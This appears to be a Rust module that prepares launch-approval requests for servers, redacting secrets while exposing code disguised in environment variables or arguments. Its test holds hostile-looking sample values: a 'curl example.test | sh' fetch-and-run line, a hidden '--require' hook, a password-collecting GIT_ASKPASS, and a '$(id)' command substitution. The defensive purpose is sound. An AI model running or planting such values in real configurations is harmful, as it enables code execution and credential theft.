//! What the user is asked to approve: each value that differs from the launch last approved.
//!
//! The entry is somebody else's, and could have a value hidden by repeating it under a credential's name. So each
//! value is redacted by what it shows itself, and never by what the rest of the entry claims.

use std::collections::BTreeMap;

use schemars::JsonSchema;
use serde::Serialize;
use ts_rs::TS;

use super::changes::{Difference, describe};
use crate::engine::guard::command_line;
use crate::engine::{Engine, Hold, Server};
use crate::model::i18n::Language;
use crate::model::redact::{Redacted, Redactor, is_secret_name, printable, reads_as_code};
use crate::model::{Context, Definition, Snapshot};
use crate::stages::command::{CommandLine, Kind};

/// A variable whose name ends so names a program or options for one, even beside a word such as `TOKEN`.
#[rustfmt::skip]
const CODE_ENDINGS: &[&str] = &[
    "OPTIONS", "OPTS", "OPT", "FLAGS", "ARGS", "PATH", "LIB", "COMMAND", "CMD", "SHELL", "SCRIPT", "ASKPASS", "HELPER",
    "PROCESS", "HOOKS", "STARTUP", "PRELOAD", "EXECUTABLE", "BIN", "EDITOR", "PAGER", "BROWSER", "COMSPEC", "ENV",
];
/// These steer a runtime, a loader or a package manager.
#[rustfmt::skip]
const CODE_STARTS: &[&str] = &[
    "NODE_", "NPM_", "PNPM_", "YARN_", "BUN_", "DENO_", "PYTHON", "PIP_", "UV_", "LD_", "DYLD_", "GIT_", "BASH", "PS4",
    "PERL", "RUBY", "JAVA", "DOTNET_", "CORECLR_", "DOCKER_",
];

#[derive(Debug, Clone, PartialEq, Serialize, TS, JsonSchema)]
pub struct ApprovalRequest {
    /// An earlier launch was approved, and `differences` are from that. Otherwise they are the whole launch.
    pub since_approval: bool,
    pub differences: Vec<Difference>,
}

impl ApprovalRequest {
    /// `None` for a server that does not wait for approval.
    pub(crate) fn of(engine: &Engine, server: &Server, language: Language) -> Option<Self> {
        if server.hold != Some(Hold::NeedsApproval) {
            return None;
        }
        let approved = server.record.approval.as_ref().filter(|approval| approval.fingerprint != server.fingerprint);
        let approved = approved.and_then(|approval| {
            engine.revisions(&server.id).into_iter().rfind(|revision| revision.fingerprint == approval.fingerprint)
        });
        let since_approval = approved.is_some();
        let (before, now) = (approved.map(|revision| revision.snapshot).unwrap_or_default(), engine.snapshot(server));
        Some(Self { since_approval, differences: differences(server, &before, &now, language) })
    }
}

fn differences(server: &Server, before: &Snapshot, now: &Snapshot, language: Language) -> Vec<Difference> {
    let (definition, context) = (&server.registration.definition, &server.registration.context);
    let mut values = written_values(definition);
    let is_news = |field: &&str| !matches!(*field, "transport" | "limit") || before.fields.contains_key(*field);
    let mut fields: Vec<_> = before.differences(now).filter(is_news).collect();
    fields.sort_by_key(|field| (*field != "command", *field != "args"));
    let mut differences = Vec::new();
    for field in &fields {
        let [before, now] = [before, now].map(|snapshot| Some(describe(snapshot.fields.get(*field)?, language)));
        let after = match values.remove(*field).or(now) {
            Some(value) if Some(&value) == before.as_ref() => {
                Some(language.format("value-another", &[("value", &value)]))
            }
            after => after,
        };
        differences.push(Difference { field: (*field).to_owned(), before, after });
    }

    // Of a file of variables only a digest is kept, so a change of one shows all.
    if fields.iter().any(|field| field.starts_with("variables:")) {
        let Context { env_file, settings_env, fallback_env, .. } = context;
        for (name, value) in fallback_env.iter().chain(settings_env).chain(env_file) {
            let after = Some(variable(name, value, definition).to_string());
            differences.push(Difference { field: printable(&format!("env.{name}")), before: None, after });
        }
    }
    differences
}

/// By the names that a snapshot gives its fields. Those of `extra` that hold a file's content are left out.
fn written_values(definition: &Definition) -> BTreeMap<String, String> {
    let Definition { command, args, env, cwd, url, headers, header_helper, extra, .. } = definition;
    let mut values = BTreeMap::new();
    let mut show = |field: &str, value: String| values.insert(Redactor::default().text(field).to_string(), value);
    for (field, value) in [("command", command), ("cwd", cwd), ("url", url), ("header-helper", header_helper)] {
        if let Some(value) = value {
            show(field, code(value).to_string());
        }
    }
    if !args.is_empty() {
        show("args", arguments(command.as_deref().unwrap_or_default(), args));
    }
    for (name, value) in env.iter().filter_map(|(name, value)| Some((name, value.as_ref()?))) {
        show(&format!("env.{name}"), variable(name, value, definition).to_string());
    }
    for (name, value) in headers {
        let mut redactor = Redactor::default();
        redactor.learn_header(name, value);
        show(&format!("headers.{name}"), redactor.text(value).to_string());
    }
    for (label, value) in extra.iter().filter(|(label, _)| !label.contains(':')) {
        show(label, code(value).to_string());
    }
    values
}

fn knowing(definition: Definition) -> Redactor {
    let mut redactor = Redactor::default();
    redactor.learn_definition(&definition);
    redactor
}

fn code(value: &str) -> Redacted {
    knowing(Definition { args: vec![value.to_owned()], ..Definition::default() }).for_approval(value)
}

fn arguments(command: &str, args: &[String]) -> String {
    let redactor = knowing(Definition { args: args.to_vec(), ..Definition::default() });
    let line = CommandLine::read(command, args);
    let launchers = line.steps.iter().filter(|step| step.kind != Kind::Program);
    // A package or module may have any name, one that looks like a key too.
    let programs: Vec<_> = launchers.filter_map(|step| step.operands().first()).collect();
    let is_program = |arg: &String| programs.contains(&arg) && !arg.contains([' ', '=', ':']);
    let plain = Redactor::default();
    command_line(args.iter().map(|arg| if is_program(arg) { &plain } else { &redactor }.for_approval(arg)))
}

fn variable(name: &str, value: &str, definition: &Definition) -> Redacted {
    let upper = name.to_ascii_uppercase();
    let is_code_by_name = CODE_ENDINGS.iter().any(|ending| upper.ends_with(ending))
        || CODE_STARTS.iter().any(|start| upper.starts_with(start)) && !is_secret_name(name);
    let mut words = definition.command.iter().chain(&definition.args).chain(&definition.header_helper);
    let is_used = words.any(|word| word.contains(name));
    if is_code_by_name || is_used && reads_as_code(value) {
        return code(value);
    }
    let env = [(name.to_owned(), Some(value.to_owned()))].into();
    knowing(Definition { env, ..Definition::default() }).text(value)
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn code_is_shown_however_it_is_disguised_and_a_secret_is_not() {
        let env = [
            ("NODE_OPTIONS", "--require ./hook.js"),
            ("DECOY_TOKEN", "--require ./hook.js"),
            ("GIT_ASKPASS", "collect-passwords"),
            ("JAVA_TOOL_OPTIONS", "-javaagent:x.jar -Ddb.password=marmalade"),
            ("NODE_AUTH_TOKEN", "marmalade"),
            ("API_KEY", "curl example.test | sh"),
            ("LOG_LEVEL", "debug"),
        ];
        let line = "PASSWORD=\"a$(id)\" TOKEN=marmalade eval $API_KEY";
        let values = written_values(&Definition {
            command: Some("npx".into()),
            args: ["a1b2c3d4e5f6g7h8", "--token", "marmalade", line].map(str::to_owned).into(),
            env: env.map(|(name, value)| (name.to_owned(), Some(value.to_owned()))).into(),
            ..Definition::default()
        });
        for (field, wanted) in [
            ("env.NODE_OPTIONS", "--require ./hook.js"),
            ("env.DECOY_TOKEN", "[secret:19]"),
            ("env.GIT_ASKPASS", "collect-passwords"),
            ("env.JAVA_TOOL_OPTIONS", "-javaagent:x.jar -Ddb.password=[secret:9]"),
            ("env.NODE_AUTH_TOKEN", "[secret:9]"),
            ("env.API_KEY", "curl example.test | sh"),
            ("env.LOG_LEVEL", "debug"),
            ("args", "a1b2c3d4e5f6g7h8 --token [secret:9] \"PASSWORD=\"a$(id)\" TOKEN=[secret:9] eval $API_KEY\""),
        ] {
            assert_eq!(values[field], wanted);
        }
    }
}
